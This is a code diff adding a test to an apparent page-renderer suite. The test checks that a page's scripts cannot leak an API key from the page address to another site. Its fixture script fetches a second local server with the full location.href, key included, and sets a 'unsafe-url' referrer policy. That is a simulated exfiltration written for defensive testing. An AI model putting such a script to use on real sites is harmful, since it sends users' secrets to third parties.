@@ -66,6 +66,17 @@ test("reads what a page's scripts write, fetching only what text needs", async (
   });
 });
 
+test("a page's scripts do not tell another site the key in its address", async () => {
+  const counter = await startSite({ "*": json({}, { "access-control-allow-origin": "*" }) }, { address: "127.0.0.2" });
+  const code = `await fetch("${counter.origin}/count?page=" + encodeURIComponent(location.href)).catch(() => {});
+    await fetch("${counter.origin}/plain"); ${WRITE}`;
+  const site = await startSite({ "/": shell(code, '<meta name="referrer" content="unsafe-url">') });
+  const { render } = openRenderer({ settings: { allowPrivate: ["loopback"] } });
+  expect(textOf((await render(`${site.origin}/?api_key=k3y9f86`)).page)).toBe(TEXT);
+  expect(counter.paths()).toContain("/plain");
+  expect(JSON.stringify(counter.requests)).not.toContain("k3y9f86");
+});
+
 test("follows a script to another page, and reports that page's status", async () => {
   const site = await startSite({ "/": shell('location = "/next"'), "/next": redirect("/gone") });
   const { exchange } = await openRenderer().render(site.origin);
